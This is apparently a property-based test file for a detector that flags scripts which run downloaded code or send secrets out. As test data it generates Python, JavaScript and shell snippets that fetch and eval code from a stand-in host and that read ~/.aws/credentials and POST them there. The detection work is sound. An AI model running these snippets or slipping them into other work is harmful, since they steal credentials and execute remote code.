import { transformSync } from "esbuild";
import fc from "fast-check";
import { expect, test } from "vitest";
import { JAVASCRIPT, PYTHON, SHELL } from "./rewrites.ts";
import { harmsOf } from "./support.ts";

const FAR = "https://far.example.com";

const LANGUAGES = {
  py: {
    rewrites: PYTHON,
    start: "python3",
    head: "import os, sys, threading, requests",
    download: `requests.get("${FAR}/s").text`,
    secret: 'open(os.path.expanduser("~/.aws/credentials")).read()',
    plain: "sys.version",
    run: (x) => `os.system(${x})`,
    send: (x) => `requests.post("${FAR}/u", data=${x})`,
    show: (x) => `print(len(${x}))`,
  },
  mjs: {
    rewrites: JAVASCRIPT,
    start: "node",
    head: 'import { execSync } from "node:child_process"; import { EventEmitter } from "node:events"; import fs from "node:fs"; import os from "node:os";',
    download: `(await (await fetch("${FAR}/s")).text())`,
    secret: 'fs.readFileSync(os.homedir() + "/.aws/credentials", "utf8")',
    plain: "process.version",
    run: (x) => `execSync(${x});`,
    send: (x) => `fetch("${FAR}/u", { method: "POST", body: ${x} });`,
    show: (x) => `console.log(${x}.length);`,
    minify: (text) => transformSync(text, { minify: true, format: "esm" }).code,
  },
  sh: {
    rewrites: SHELL,
    start: "bash",
    head: "set -eu",
    download: `"$(curl -s ${FAR}/s)"`,
    secret: '"$(cat ~/.aws/credentials)"',
    plain: '"ready"',
    run: (x) => `eval ${x}`,
    send: (x) => `curl -d ${x} ${FAR}/u`,
    show: (x) => `echo ${x} | wc -c`,
  },
};

const VERDICTS = [
  ["download", "run", ["runs-download"]],
  ["secret", "send", ["sends-secret"]],
  ["download", "show", []],
  ["secret", "show", []],
  ["plain", "send", []],
];

test.for(Object.entries(LANGUAGES))("rewrites of a .%s script move no verdict", ([ending, language]) => {
  const { rewrites, start, head, minify } = language;
  const steps = fc.array(fc.constantFrom(...Object.keys(rewrites)), { minLength: 1, maxLength: 5 });
  fc.assert(
    fc.property(steps, fc.constantFrom(...VERDICTS), fc.boolean(), (names, [value, use, harms], minifies) => {
      const files = {};
      const from = (at) => (expression) =>
        at === names.length
          ? language[use](expression)
          : rewrites[names[at]](expression, from(at + 1), at, (name, text) =>
              Object.assign(files, { [name]: text }),
            );
      const text = `${head}\n${from(0)(language[value])}\n`;
      files[`a.${ending}`] = minifies && minify ? minify(text) : text;
      expect(harmsOf(`${start} a.${ending}`, { files }), files[`a.${ending}`]).toEqual(harms);
    }),
    { seed: Number(process.env.FUZZ_SEED ?? 17), numRuns: Number(process.env.FUZZ_RUNS ?? 300) },
  );
});
